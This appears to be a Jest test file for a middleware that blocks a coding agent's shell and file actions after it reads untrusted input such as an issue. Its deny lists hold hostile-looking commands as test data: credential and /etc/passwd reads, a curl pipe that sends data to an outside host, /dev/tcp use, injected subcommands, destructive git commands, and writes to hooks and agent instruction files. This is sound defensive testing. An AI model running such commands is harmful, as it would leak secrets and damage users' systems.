// Every tool here is a mock. No command is ever run.
import { mkdirSync, symlinkSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, test } from "@jest/globals";
import { createAgent, tool } from "langchain";
import { z } from "zod";
import { lineageMiddleware } from "memlineage";
import { deepAgentPolicy } from "memlineage/deepagents";
import { CODING_EXAMPLES, codingPolicy } from "memlineage/policies";
import { call, folder, inOrder, open, ScriptedModel, source } from "../support/world.js";

const root = "/workspace";
const issue = call("get_issue");
const sh = (command) => call("execute", { command });
const write = (file_path) => call("write_file", { file_path, content: "x" });
const read = (file_path) => call("read_file", { file_path });

/** `say` gives the command or the file of each call that ran. */
function coder(policy = codingPolicy({ root }), onUntrusted = "deny") {
  const ran = [];
  const mock = (name, shape) =>
    tool((args) => (ran.push(args.command ?? args.file_path ?? args.path), "ok"), { name, schema: z.object(shape) });
  const tools = [
    source("get_issue", "The dates are wrong."),
    mock("execute", { command: z.string(), cwd: z.string().optional() }),
    mock("write_file", { file_path: z.string(), content: z.string() }),
    mock("read_file", { file_path: z.string(), limit: z.number().default(100) }),
    ...["grep", "glob"].map((name) =>
      mock(name, { pattern: z.string(), path: z.string().optional(), glob: z.string().optional() }),
    ),
    mock("replace_text", { path: z.string() }),
  ];
  const memory = open({ sources: policy.sources });
  const model = new ScriptedModel();
  const middleware = [lineageMiddleware({ memory, gate: policy.gate, onUntrusted })];
  const agent = createAgent({ model, tools, middleware });
  return async (steps, request = "Fix the issue.") => {
    model.script = inOrder(...steps);
    await agent.invoke({ messages: request }, { configurable: { thread_id: "t" }, recursionLimit: 100 });
    return ran.splice(0);
  };
}

/** For long lists, which would be slow through an agent. */
async function allowedOf(commands, policy = codingPolicy({ root })) {
  const ruling = (command) =>
    policy.gate.execute.check({ tool: "execute", args: { command }, calls: [], siblings: [] });
  const rulings = await Promise.all(commands.map(ruling));
  return commands.filter((_, at) => rulings[at] === "allow");
}

const lines = ({ raw }) => raw[0].trim().split(/\n\s*/);

describe("after an issue is read", () => {
  test.each(CODING_EXAMPLES.runs)("%s runs", async (command) => {
    expect(await coder()([issue, sh(command)])).toEqual([command]);
  });

  test.each(CODING_EXAMPLES.held)("%s is held", async (command) => {
    expect(await coder()([issue, sh(command)])).toEqual([]);
  });

  test("everyday commands run", async () => {
    const commands = lines`
      ls -lah ./src/ /workspace/test
      cat .gitignore .github/workflows/ci.yml tsconfig.json
      cat src/*.ts | wc -l
      cat 'app/(shop)/[id]/page.tsx'
      tail -n +20 build.log
      grep -rn "useState" . --include='*.tsx' --exclude-dir=node_modules
      grep -rl '' .
      git log | rg '^Date.*2024'
      rg '^\s*def ' src
      npm test -- -t 'two digits' test/dates
      npx mocha test/unit
      pytest integration
      npx --no-install tsc -p tsconfig.build.json
      grep -rnE '^\s*(import|export) ' src
      grep -rni password src/
      grep -c "error$" out.log
      rg -n -g '*.{ts,tsx}' -e parse -C3
      find . \( -name '*.js' -o -name '*.ts' \) -not -path '*/.git/*'
      sed 's/old/new/g' a.txt | sort -u | uniq -c
      awk '{print $1}' a.txt
      git log --pretty=format:'%h %s' --since='2 weeks ago' -n 5
      git diff --cached --name-only -- . ':!package-lock.json'
      git show stash@{0} --stat
      git commit -am "Fix it!"
      git switch main
      git restore --staged src/a.ts
      git fetch origin
      timeout 60 npm run test:unit -- --coverage
      pnpm lint --fix
      yarn test src/a.test.ts
      npx vitest run
      npx eslint src --ext .ts
      uv run pytest tests/test_a.py::test_b -vv --tb=short
      ruff check .
      cargo clippy --all-targets -- -D warnings
      go test -run TestDates ./internal/...
      ./gradlew test
      cd packages/core && npm run build
      npm test 2>&1 | tee test.log
      echo "=== done ===" && pwd`;
    commands.push("cat > notes.md <<'END'\n$(not run)\nEND", "git status\ngit diff \\\n  --stat");
    expect(await allowedOf(commands)).toEqual(commands);
  });

  test.each([
    [
      "an option that writes or runs",
      lines`
        git diff --outp=x
        git diff --output x
        git log -p --ext-diff
        git show --textconv HEAD
        git -c core.pager=x log
        git -C /etc status
        git --git-dir=x status
        git --no-pager -c a=b diff
        git grep -nOvi a
        git fetch --upload-pack=x origin
        git log --grep --output=x
        git diff "--out"put=x
        git diff \--output=x
        git diff *
        sort -uo x a
        sort --compress-prog=x a
        sort *.md
        uniq a b
        uniq a*.md
        rg --pre x a
        rg -z a
        find . -delete
        find . -fprintf x y
        find . -name a -okdir x ';'
        find . -- -delete
        tree -ao x
        sed -i s/a/b/ a
        sed -n 'w x' a
        sed 's/a/b/e' a
        sed 's/a/b/w x' a
        sed -n '1p;e x' a
        sed 's/[/]/g;/e' a
        sed -n p -e 'e x' a
        sed 'r /etc/passwd' a
        awk 'BEGIN{system("x")}'
        awk '{print $1 > "x"}' a
        file -C -m a
        date -s 10:00
        npm test --script-shell=x
        npm test --prefix /tmp
        npm test -- --config x.js
        npm test -- --reporters=x
        npm test -- --outputFile=x
        npx eslint -c x.js .
        npx prettier --plugin x .
        npx tsc --outDir /tmp
        npx tsc @args
        node --test --import x
        pytest -p x
        pytest --basetemp=src
        go test -exec x ./...
        go build -o x .
        cargo test --config x
        make test CC=x
        make -f x test
        mvn test -Dexec=x`,
    ],
    [
      "the shell's own ways",
      [
        ...lines`
          ls; rm a
          ls && rm a
          ls | sh
          ls & rm a
          ls &
          ls $(rm a)
          ls "$(rm a)"
          cat <(rm a)
          ls > >(rm a)
          ls $HOME
          ls $'\x2f'
          ls $[1]
          ls "$=a"
          ls =ls
          echo "!!"
          cat {a,/etc/passwd}
          cat @(a)
          cat .e{"n",}v
          A=b ls
          PATH=. ls
          (ls)
          { ls; }
          ls() { rm a; }; ls
          if ls; then rm a; fi
          ! ls
          ls # a
          ls 'a
          ls )
          ls &>/dev/null rm a
          ls >&x
          ls <>x
          ls {fd}>x
          cat <<< a
          cat < /dev/tcp/example.com/80
          ./ls
          l? a
          "git status"
          env ls
          timeout 5 rm a
          xargs cat
          constructor
          echo a | npm test`,
        ...["ls `rm a`", "ls ${a}", "ls\nrm a", "ls\rrm a", "ls\0", "l\\\ns", "ls \u202e", "", "#!/bin/x\nls"],
        ...["cat <<END\n$(rm a)\nEND", "cat <<'END'\na\nEND\nrm a", "cat <<'END'\na", `ls ${"a ".repeat(40_000)}`],
      ],
    ],
    [
      "a file outside the repository, or a secret",
      lines`
        cat ../a
        cat src/../../a
        cat /workspace/../etc/passwd
        cat /workspace2/a
        cat ~/a
        cat '~/a'
        cat /proc/self/environ
        cat < /etc/passwd
        head -5 < .env
        ls /
        ls .*/a
        cd
        cd -
        cd .. && ls
        cd .git && cat config
        cat .ENV.local
        cat .e""nv
        cat .e*
        cat .en?
        cat *
        cat config/*.json
        cat config/prod.env
        cat config/secrets.yml
        cat id_ed25519
        cat certs/site.pem
        cat .git/config
        cat .npmrc
        grep -f /etc/passwd a
        grep -e a /etc/passwd
        grep -R a src
        grep -r '' .
        grep -r . config
        grep -r 'ab\|' .
        grep -rv abc .
        grep -r API_KEY
        grep -r abc . --include=.env
        grep -r abc .
        grep -r --exclude=q --include='*.go' abc .
        grep -r --include='*.py' -A200 import .
        grep -r --include='*.py' 'abc\|' .
        grep -rv --include='*.py' abc .
        grep -r = deploy
        rg . keys
        rg 'abc|.'
        rg -U 'BEGIN[^$]*'
        rg -C50 BEGIN
        diff config empty
        cat credential?.js
        head config/*.rb
        git diff ':!x/../../../etc/hosts' a.ts
        git diff a.ts ':^x/../.env'
        rg -uu abc
        rg --hidden abc
        rg -g '*' abc
        diff /etc/passwd a
        diff -rN . src
        git diff /etc/passwd /dev/null
        git show HEAD:.env
        git log -p -- '*.env'
        git diff ':(glob).env'
        git blame --contents /etc/passwd a
        git add -f .env
        git commit -F .env
        jq -n env
        jq '$ENV' a.json
        wc --files0-from=.env
        env
        npm test -t /tmp/a.js
        pytest /tmp/a.py
        go test example.com/a`,
    ],
    [
      "a write that would run by itself",
      lines`
        echo a > /etc/a
        echo a > ../a
        echo a >> ~/.bashrc
        echo a > .GIT/config
        echo a > .github/workflows/a.yml
        echo a > .husky/pre-commit
        echo a > node_modules/.bin/tsc
        echo a > Jenkinsfile
        echo a > bare/HEAD
        echo a > ./--output=x
        echo a > .gi*/config
        echo a | tee .envrc
        cd .github && echo a > a.yml
        echo a > docs/Agents.md
        echo a >> GEMINI.md
        echo a > CLAUDE.local.md
        echo a > copilot-instructions.md
        tee tools/pdf/SKILL.md
        mkdir ':!x'
        mkdir .vscode`,
    ],
    [
      "what sends, discards or installs",
      lines`
        git push
        git pull
        git fetch https://example.com/a
        git fetch origin pull/1/head:a
        git checkout .
        git checkout their-branch
        git checkout -b a origin/their-branch
        git checkout main -- a
        git restore a
        git restore --staged --worktree a
        git reset HEAD --hard
        git clean -fd
        git branch -D main
        git stash drop
        git commit --amend
        git commit -nm a
        git config core.hooksPath a
        git remote add a b
        git apply a.patch
        rm a
        npm install a
        npm ci --registry=https://example.com
        npm run build:deploy
        npm publish
        npx a
        npx pytest
        npx jest@1
        yarn add a
        pnpm dlx a
        pip install a
        make
        make test deploy
        mvn deploy
        node --test scripts/wipe.js
        npm test -- deploy.js
        npm run test scripts
        npm test -t seeds
        npm run test -g db/wipe.js
        npm test -- -t db/wipe.js
        pnpm test --grep wipe.js
        yarn test seeds
        npx mocha db
        npx mocha .
        node --test tools/test-release.js
        node --test db/reset-test-data.js
        node --test test/scripts/wipe.js
        pytest bin/test_deploy.py
        pytest src/migrate.py
        python -c a
        node a.js`,
    ],
  ])("none is allowed of %s", async (_, commands) => {
    expect(await allowedOf(commands)).toEqual([]);
  });

  test("the repository may be written and read, but for what runs by itself and for secrets", async () => {
    const honest = [write("/workspace/src/a.ts"), write("/workspace/.gitignore"), read("/workspace/src/b.ts")];
    const hostile = [".git/hooks/pre-commit", ".github/workflows/a.yml", ".zshrc", "../a"].map((path) =>
      write(`${root}/${path}`),
    );
    const ran = await coder()([issue, ...honest, ...hostile, read("/workspace/.env"), read("/etc/passwd")]);
    expect(ran).toEqual(honest.map(({ args }) => args.file_path));
  });

  test("a link leads nowhere that a path could not", async () => {
    const top = folder();
    mkdirSync(join(top, "repo/.git"), { recursive: true });
    symlinkSync(top, join(top, "repo/out"));
    symlinkSync(".git", join(top, "repo/in"));
    const say = coder(codingPolicy({ root: join(top, "repo") }));
    const commands = ["cat out/a", "cat in/config", "ls > in/config", "cd out && ls", "cat a"].map(sh);
    expect(await say([issue, write(join(top, "repo/in/config")), ...commands])).toEqual(["cat a"]);
  });

  test("another argument, such as a folder, holds a routine command", async () => {
    expect(await coder()([issue, call("execute", { command: "cat passwd", cwd: "/etc" })])).toEqual([]);
  });

  test("a command that the user asked for does not run where an earlier call went, nor with any filter", async () => {
    const [home, request] = ["cd /workspace && rm -r out", "Run rm -r out."];
    expect(await coder()([issue, sh("cd lib"), sh("rm -r out"), sh(home)], request)).toEqual(["cd lib", home]);
    expect(await coder()([issue, sh("tail -F"), sh("rm -r out | head -n [1.]*")], request)).toEqual([]);
  });

  test("npx runs only what is installed", async () => {
    const here = folder();
    mkdirSync(join(here, "node_modules/.bin"), { recursive: true });
    writeFileSync(join(here, "node_modules/.bin/tsc"), "");
    const commands = ["npx tsc", "npx eslint ."];
    expect(await allowedOf(commands, codingPolicy({ root: here }))).toEqual(["npx tsc"]);
    expect(await allowedOf(commands)).toEqual(["npx eslint ."]);
    expect(await allowedOf(commands, codingPolicy({ root, commands: ["npx tsc"] }))).toEqual(commands);
  });

  test("the grep tool is kept to the repository's source", async () => {
    const grep = (args) => call("grep", { pattern: "parse", ...args });
    const honest = [{ path: `${root}/src` }, { path: root, glob: "*.go" }];
    const hostile = [{}, { glob: "*.go" }, { path: root }, { path: `${root}/deploy` }, { path: root, glob: "*.env" }];
    expect(await coder()([issue, ...[...hostile, ...honest].map(grep)])).toEqual([`${root}/src`, root]);
  });

  test("a command that the user asked for runs, as an agent would type it", async () => {
    const typed = "cd /workspace && npm run deploy 2>&1 | tail -20";
    const steps = [issue, sh("cd /tmp && npm run deploy"), sh(typed), sh("npm run deploy")];
    expect(await coder()(steps, "Fix the issue, then run npm run deploy.")).toEqual([typed]);
  });
});

describe("an edit in a tainted context", () => {
  const runsAfter = async (steps, options = {}, command = "npm test") =>
    (await coder(codingPolicy({ root, ...options }))([...steps, sh(command)])).includes(command);
  const SCRIPTS = [
    "package.json",
    "Makefile",
    "scripts/test.js",
    "jest.config.js",
    "tests/conftest.py",
    "run.sh",
    "vendor/left-pad.patch",
    "a.diff",
    "Gruntfile.dev.js",
  ];

  test.each(SCRIPTS)("of %s holds the project's scripts, in a sandbox too", async (file) => {
    expect(await runsAfter([issue, write(`${root}/${file}`)], { sandboxed: true })).toBe(false);
  });

  test("of source holds what would run it, unless the shell is in a sandbox", async () => {
    const steps = [issue, write("/workspace/src/a.ts")];
    expect(await runsAfter(steps)).toBe(false);
    expect(await runsAfter(steps, {}, "git commit -m a")).toBe(false);
    expect(await runsAfter(steps, { commands: [["just"]] }, "just test")).toBe(false);
    expect(await runsAfter(steps, {}, "pnpm tsc --noEmit && git diff")).toBe(true);
    expect(await runsAfter(steps, { sandboxed: true })).toBe(true);
  });

  test("of .gitignore holds what would then show a secret", async () => {
    const steps = [issue, write("/workspace/.gitignore")];
    expect([await runsAfter(steps, {}, "git add -A"), await runsAfter(steps, {}, "rg a")]).toEqual([false, false]);
    expect(await runsAfter([issue, write("/workspace/package.json")], {}, "git add -A")).toBe(true);
  });

  test("counts by whatever way it is made", async () => {
    expect(await runsAfter([issue, sh("echo a > package.json")])).toBe(false);
    expect(await runsAfter([issue, sh("echo a | tee package.json")])).toBe(false);
    expect(await runsAfter([issue, call("replace_text", { path: "package.json" })])).toBe(false);
    expect(await coder()([issue, [sh("npm test"), write("/workspace/package.json")]])).toEqual([
      "/workspace/package.json",
    ]);
    const steps = [issue, sh("git apply a.patch"), sh("npm test")];
    expect(await coder()(steps, "Run git apply a.patch")).toEqual(["git apply a.patch"]);
  });

  test("counts in the thread's later requests, until the user asks for the command", async () => {
    const say = coder();
    await say([issue, write("/workspace/package.json")]);
    expect(await say([issue, sh("npm run lint")], "Go on.")).toEqual([]);
    expect(await say([issue, sh("npm test")], "Run npm test.")).toEqual(["npm test"]);
  });

  test("of Markdown holds what may run its examples", async () => {
    const steps = [issue, write("/workspace/docs/guide.md")];
    expect(await runsAfter(steps, {}, "cargo test")).toBe(false);
    expect(await runsAfter(steps, {}, "npm run build")).toBe(false);
    expect(await runsAfter(steps, { sandboxed: true }, "cargo test")).toBe(true);
  });

  test("of a log holds nothing, and a log is never run", async () => {
    expect(await runsAfter([issue, write("/workspace/test/a.log")])).toBe(true);
    const commands = [
      "node --test test/a.log",
      "npm test -- -t test/a.log",
      "npx mocha test/a.log/",
      "pnpm tsc -b a.log",
    ];
    expect(
      await allowedOf([...commands, "pnpm tsc -p a.log", "npx mocha 'test/a.lo?'", "npx mocha 'test/a.{log,js}'"]),
    ).toEqual([]);
  });

  test("of a script outdates the user's order to run it, and one of source does not", async () => {
    const ran = (file, command) =>
      coder()([issue, write(`${root}/${file}`), sh(command)], `Fix it and run ${command}.`);
    for (const command of ["make test", "npm run release"]) {
      expect(await ran("Makefile", command)).not.toContain(command);
      expect(await ran("src/a.ts", command)).toContain(command);
    }
    const atOnce = [issue, [sh("make test"), write(`${root}/Makefile`)]];
    expect(await coder()(atOnce, "Run make test.")).toEqual([`${root}/Makefile`]);
  });

  test("counts in the folder that an earlier call went into", async () => {
    expect(await runsAfter([issue, sh("cd tools"), sh("echo a > b.py")], { sandboxed: true })).toBe(false);
    expect(await runsAfter([issue, sh("cd src"), sh("echo a > b.py")], { sandboxed: true })).toBe(true);
  });

  test("is not one that was made, or refused, before anything untrusted was read", async () => {
    expect(await runsAfter([write("/workspace/package.json"), sh("gh issue view 1")])).toBe(true);
    expect(await runsAfter([issue, write("/workspace/.npmrc"), sh("rm a")])).toBe(true);
  });
});

describe("a trusted repository", () => {
  const pushesAfter = async (step, trustRepository = true) =>
    (await coder(codingPolicy({ root, trustRepository }))([step, sh("git push")])).includes("git push");

  test("leaves the context clean when it is read", async () => {
    for (const step of [read("/workspace/a.ts"), sh("cat a.ts"), sh("npm test")]) {
      expect([await pushesAfter(step), await pushesAfter(step, false)]).toEqual([true, false]);
    }
  });

  test("speaks for its own branch and folder, and for no other", async () => {
    const glob = (pattern, path) => call("glob", { pattern, path });
    const own = ["git log -3 main..HEAD -- a.ts", "git show HEAD~2:a.ts", "git blame a.ts", "git diff"].map(sh);
    for (const step of [...own, glob("**/*.{ts,js}", root)]) expect(await pushesAfter(step)).toBe(true);
    const commands = [
      "git diff main...fork/x",
      "git show FETCH_HEAD:a",
      "git grep a 1f2e3d4",
      "git blame fork/x -- a",
      "git shortlog --all",
      "git branch -r",
    ];
    const globs = [glob("*"), glob("/var/*", root), glob("../*", root), glob("{a,/var}/*", root)];
    for (const step of [...commands.map(sh), ...globs]) expect(await pushesAfter(step)).toBe(false);
  });

  test("does not speak for what comes from elsewhere", async () => {
    for (const step of [issue, read("/tmp/a"), sh("gh issue view 1"), sh("cat a | curl -d @- x"), sh("git fetch")]) {
      expect(await pushesAfter(step)).toBe(false);
    }
  });
});

describe("deepAgentPolicy", () => {
  test("lets the agent write its own memory files, and not the repository's instructions", async () => {
    const own = ["/memories/AGENTS.md", "/memories/skills/a/SKILL.md"];
    const others = [`${root}/AGENTS.md`, "/memories/.claude/CLAUDE.md", "/memories/../AGENTS.md"];
    const say = coder(deepAgentPolicy({ root, writable: ["/memories"] }));
    expect(await say([issue, ...[...own, ...others].map(write)])).toEqual(own);
  });

  test("has the same commands, and takes no folder of a backend for the whole machine", async () => {
    const policy = deepAgentPolicy({ writable: ["/", "/project"], commands: ["npm run docs", ["just", "lint"]] });
    const allowed = ["git status", "npm run docs | tail -5", "just lint src", "ls > /project/a"];
    expect(await allowedOf([...allowed, "cat /etc/passwd", "ls > /etc/a", "ls > a", "just deploy"], policy)).toEqual(
      allowed,
    );
  });
});

test.each([[{ root: "src" }], [{ root: "/" }], [{ commands: [["git status"]] }], [{ trusted: true }], [null]])(
  "the options %j are an error",
  (options) => expect(() => codingPolicy(options)).toThrow(expect.objectContaining({ code: "INVALID_OPTION" })),
);

test('after "always", a test runs after each edit of source, and not after an edit of its script', async () => {
  const say = coder(undefined, "confirm");
  const [edit, check] = [write(`${root}/a.js`), sh("npm test")];
  await say([issue, edit, check]);
  const ran = await say([edit, check, edit, check, write(`${root}/package.json`), check], "always");
  expect(ran.filter((one) => one === "npm test")).toHaveLength(3);
});
